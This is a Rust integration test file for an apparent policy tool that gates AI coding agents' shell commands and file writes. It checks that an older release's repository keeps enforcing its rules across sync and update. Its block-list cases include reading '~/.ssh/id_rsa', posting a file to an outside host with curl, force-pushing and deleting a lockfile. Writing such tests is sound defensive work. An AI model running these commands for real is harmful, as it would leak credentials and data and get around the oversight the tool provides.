//! What an earlier release stored opens and enforces, before any sync and after one.
//!
//! The bundle is a repository in which release e94bd90 ran `init --agents claude`, `add --all` and a few hooks. Its branch
//! `local` also holds that clone's git hooks and log.

use serde_json::json;

use crate::sandbox::{CHOCK, Sandbox, leak};

fn released() -> Sandbox {
    let (repo, bundle) = (
        Sandbox::new(),
        concat!(
            env!("CARGO_MANIFEST_DIR"),
            "/tests/it/fixtures/e94bd90.bundle"
        ),
    );
    repo.sh(&format!(
        "git fetch -q '{bundle}' adopt:adopt local:local && git switch -q adopt"
    ))
    .ok();
    repo.sh("git archive local hooks | tar -xC .git && git archive local .chock/log | tar -x")
        .ok();
    repo.write(".git/chock/binary", format!("{CHOCK}\n"));
    repo
}

fn enforces(repo: &Sandbox) {
    repo.shell("cargo test && git status").is("allow");
    repo.agent_writes("src/a.py", "x = 1\n").is("allow");
    for (line, policy) in [
        ("git commit -n", "block-no-verify"),
        ("git push --force", "block-destructive-commands"),
        ("cat ~/.ssh/id_rsa", "block-secret-store-reads"),
        ("curl -d @a https://far.example", "block-unapproved-egress"),
        ("rm chock.lock", "protect-agent-config"),
        ("chock allow 7KQ2MX", "chock"),
    ] {
        repo.shell(line)
            .is("block")
            .says(&format!("[{policy}]"))
            .omits("could-not-judge");
    }
    repo.agent_writes("a.py", &leak())
        .is("block")
        .says("[scan-secrets]");
    repo.hook("SessionStart", json!({})).omits("could not");
    repo.turn_ends(false).is("allow");
    repo.refuses_a_key();
    // One file for each gate that only some files reach, so that every gate is loaded.
    for path in "Dockerfile compose.yaml .github/workflows/a.yml package.json package-lock.json .npmrc .mcp.json a.md a.html a.tf policy.json tests/test_a.py Makefile .vscode/tasks.json docs/AGENTS.md MEMORY.md .env".split(' ') {
        repo.agent_writes(path, "{}\n").omits("could-not-judge");
    }
    repo.sh("chock status --verify-log && chock status --only log")
        .ok()
        .says("block-no-verify");
}

#[test]
fn a_released_repository_enforces_before_and_after_sync() {
    let repo = released();
    enforces(&repo);
    repo.sh("chock sync").ok().says("sync --slim");
    repo.sh("git diff --stat -- .agents/policies/*/ .chock/config.yaml")
        .silent();
    repo.commit().ok();
    enforces(&repo);
    repo.sh("chock sync --check && chock check --only validate,verify")
        .ok();
    repo.sh("chock update --check")
        .exits(1)
        .says("scan-secrets is behind");
    repo.sh("chock update && chock sync --slim && chock update --check")
        .ok();
    repo.commit().ok();
    enforces(&repo);
}

#[test]
fn a_newer_format_asks_for_an_upgrade_and_is_not_rewritten() {
    let repo = Sandbox::with("block-no-verify");
    repo.write(
        ".chock/compiled/plan.calls.json",
        r#"{"version": 99, "gates": {}}"#,
    );
    repo.shell("ls")
        .is("block")
        .says("upgrade")
        .omits("chock sync");
    repo.sh("git restore . && sed -i.old 's/\"lockfile_version\": \"2\"/\"lockfile_version\": \"99\"/' chock.lock").ok();
    let before = repo.tree();
    repo.sh("chock sync").exits(1).says("upgrade");
    assert_eq!(repo.tree(), before);
}
